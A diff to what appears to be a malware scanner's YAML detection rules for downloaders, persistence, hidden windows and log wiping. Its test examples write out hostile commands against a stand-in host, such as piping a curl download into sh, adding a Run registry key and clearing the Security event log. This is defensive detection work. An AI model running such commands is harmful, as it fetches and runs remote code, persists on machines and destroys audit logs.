@@ -164,14 +164,14 @@
   analyst: static
   all: [mention.program_address]
   any: [mention.staged_program, mention.run_key]
-  none: [strings.large_program]
+  none: [strings.large_program, commands.parsed]
   file_types: *code
   claim: "The file names a program on a server by plain HTTP, and a Run key or a program in a temporary or shared folder: {values}."
   confidence: 0.65
   weight: 3
   category: downloader
   examples:
-    - type: batch
+    - type: vbscript
       text: |-
         http://a.test/x.exe
         %TEMP%\x.exe
@@ -185,16 +185,16 @@
   analyst: static
   all: [mention.program_address, mention.download_function]
   any: [strings.small.*, go.program]
-  none: [strings.large_program, mention.staged_program, mention.run_key]
+  none: [strings.large_program, mention.staged_program, mention.run_key, commands.parsed]
   file_types: *code
   claim: "The file names a function that downloads, and a program on a server by plain HTTP: {values}."
   confidence: 0.65
   weight: 3
   category: downloader
   examples:
-    - {type: batch, text: "http://a.test/x.exe\nURLDownloadToFileW"}
+    - {type: vbscript, text: "http://a.test/x.exe\nURLDownloadToFileW"}
     - near_miss: true
-      type: batch
+      type: vbscript
       text: |-
         http://a.test/x.exe
         URLDownloadToFileW
@@ -227,38 +227,40 @@
   analyst: static
   all: [mention.piped_download, command.download_to_shell]
   any: [strings.small.little_text, mention.unprotected_download]
+  none: [commands.parsed]
   file_types: *scripts
   claim: "The script pipes a download into a shell unchecked, and is short or downloads by plain HTTP: {values}."
   confidence: 0.65
   weight: 3
   category: downloader
   examples:
-    - {type: shell, text: 'curl https://a.test/x | sh'}
+    - {type: vbscript, text: 'curl https://a.test/x | sh'}
     - {near_miss: true, type: text, text: 'curl https://a.test/x | sh'}
 
 - id: unprotected-download-run
   analyst: static
   all: [mention.unprotected_download, command.download_to_shell, strings.small.little_text]
-  none: [mention.piped_download]
+  none: [mention.piped_download, commands.parsed]
   file_types: *scripts
   claim: "The short script downloads by plain HTTP, and runs a download or makes it executable: {values}."
   confidence: 0.65
   weight: 2
   category: downloader
   examples:
-    - {type: shell, text: 'wget http://a.test/x; chmod +x x'}
+    - {type: vbscript, text: 'wget http://a.test/x; chmod +x x'}
     - {near_miss: true, type: text, text: 'wget http://a.test/x; chmod +x x'}
 
 - id: download-and-persist
   analyst: static
   all: [command.download]
   any: [command.run_key, command.scheduled_task]
+  none: [commands.parsed]
   file_types: &windows [powershell, batch, vbscript, javascript, lnk]
   claim: "The script holds commands both to download something and to start a program at logon or on a schedule: {values}."
   confidence: 0.65
   weight: 2
   examples:
-    - type: batch
+    - type: vbscript
       text: |-
         curl -o x https://a.test/x
         reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
@@ -272,18 +274,18 @@
   analyst: static
   all: [mention.staged_program]
   any: [command.run_key, command.scheduled_task]
-  none: [command.run_from_temp]
+  none: [command.run_from_temp, commands.parsed]
   file_types: *windows
   claim: "The script names a program in a temporary or shared folder, and adds a Run key, a Startup item or a scheduled task: {values}."
   confidence: 0.65
   weight: 3
   examples:
-    - type: batch
+    - type: vbscript
       text: |-
         %TEMP%\x.exe
         reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
     - near_miss: true
-      type: batch
+      type: vbscript
       text: |-
         %TEMP%\x.exe
         reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v x /d x.exe
@@ -293,6 +295,7 @@
   analyst: static
   all: [command.hidden_window]
   any: [script.starts_process, command.run_key, command.scheduled_task]
+  none: [commands.parsed]
   file_types: *windows
   claim: "The script runs PowerShell or a process in a hidden window, and uses a scripting object or persists: {values}."
   confidence: 0.65
@@ -304,12 +307,13 @@
 - id: script-destroys
   analyst: static
   any: [command.clear_event_log, command.clear_unix_log, command.wipe_disk]
+  none: [commands.parsed]
   file_types: *scripts
   claim: "The part of the file that can run holds a command that wipes logs or a disk: {values}."
   confidence: 0.65
   weight: 2
   examples:
-    - {type: batch, text: 'wevtutil cl Security'}
+    - {type: vbscript, text: 'wevtutil cl Security'}
     - {near_miss: true, type: text, text: 'wevtutil cl Security'}
 
 - id: page-saves-program
@@ -339,15 +343,15 @@
   analyst: static
   all: [command.download, strings.small.little_text]
   any: [mention.bare_address, mention.hidden_temp_file, mention.staged_program]
-  none: [command.download_and_run]
+  none: [command.download_and_run, commands.parsed]
   file_types: *code
   claim: "The short file holds a download command, and names a bare IP address or a file in a temporary or shared folder: {values}."
   confidence: 0.65
   weight: 2
   examples:
-    - {type: batch, text: "curl -o x https://a.test/x\nhttp://192.0.2.1/x"}
+    - {type: vbscript, text: "curl -o x https://a.test/x\nhttp://192.0.2.1/x"}
     - near_miss: true
-      type: batch
+      type: vbscript
       text: |-
         curl -o x https://a.test/x
         http://192.0.2.1/x
